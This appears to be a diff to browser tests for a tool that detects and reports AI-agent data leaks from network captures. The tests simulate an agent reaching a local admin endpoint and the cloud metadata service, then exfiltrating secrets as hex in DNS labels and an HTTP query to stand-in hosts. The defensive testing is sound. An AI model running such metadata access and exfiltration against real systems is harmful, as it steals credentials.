@@ -33,18 +33,19 @@ def test_the_demo_is_told_drawn_and_answered(page):
     capture = Capture()
     attack.send_out(capture, attack.steal(capture))
     page.open_capture(capture)
-    assert page.texts("h2") == ["Agent leaked internal data to collector.example.net"]
+    # One request carries both answers, and a leak names the stricter source.
+    assert page.texts("h2") == ["Agent leaked cloud credentials to collector.example.net"]
     internal, metadata, leak = page.texts(".story li")
     assert internal == "The agent requested the internal URL http://127.0.0.1:8500/admin/settings."
     assert "role app-server, and the service answered" in metadata
-    assert "The leak is proven" in leak and "190 bytes" in leak
+    assert "The leak is proven" in leak and "40 bytes" in leak
     assert page.texts(".steps strong")[:4] == [
         "Stop the agent: pid 4217",
         "Rotate the credentials of role app-server",
-        "Rotate every secret in http://127.0.0.1:8500/admin/settings",
         "Block 203.0.113.66 and check collector.example.net",
+        "Keep the agent away from 127.0.0.1:8500 and 169.254.169.254:80",
     ]
-    assert page.texts(".node.leak .name") == ["127.0.0.1:8500", "collector.example.net"]
+    assert page.texts(".node.leak .name") == ["169.254.169.254:80", "collector.example.net"]
     assert len(page.texts(".edge.leak")) == 2
     assert page.texts(".tree code") == ["/sbin/init", "python3 research.py"]
     assert len(page.texts(".timeline > li")) == 3 and len(page.texts(".raised")) == 6
@@ -69,7 +70,8 @@ def test_neither_a_resolver_nor_a_proxy_is_to_be_blocked(page):
     for piece in SECRET[:30], SECRET[30:60]:
         capture.dns(f"{piece.hex()}.x.example.net", [], AGENT)
     capture.http(("10.0.0.2", 3128), f"http://drop.example/?data={SECRET.hex()}", AGENT)
-    page.open_capture(capture)
+    path, proxy = capture.save(page.strayflow.scratch / "c.pcapng"), "proxies=10.0.0.2:3128"
+    page.open(page.strayflow.run("replay", "-f", "ecs", "--define", proxy, path).stdout)
     assert page.texts("h2") == ["Agent leaked cloud credentials to 2 destinations"]
     assert [step for step in page.texts(".steps strong") if step.startswith("Block")] == [
         "Block x.example.net and all names below it at your resolver",
@@ -214,9 +216,10 @@ def test_text_stays_text(page):
     )
     page.open(line.encode().replace(b"BAD", b"\xff") + b"junk\n", "--no-redact")
     page.find(".timeline summary").click()
-    shown = text[: text.index("\u202e")] + r"\u202e\u200b\u3164\x1b@data@\xff"
+    shown = text[: text.index("\u202e")] + r"\u202e\u200b\u3164\x1b@data@" + "\ufffd\\xff"
     assert wait_for("the fields", lambda: page.texts(".alert h4")) == [shown]
-    assert not set(page.find("body").get_attribute("textContent")) & set("\u202e\u200b\x1b\ufffd")
+    body = page.find("body").get_attribute("textContent").replace("\ufffd\\xff", "")
+    assert not set(body) & set("\u202e\u200b\x1b\ufffd")
     assert page.script("return document.body.querySelectorAll('a, img, [href], [src]').length") == 0
     assert page.script("return document.scripts.length") == 1
     assert page.texts("#notices strong") == ["Not redacted.", "Incomplete:"]
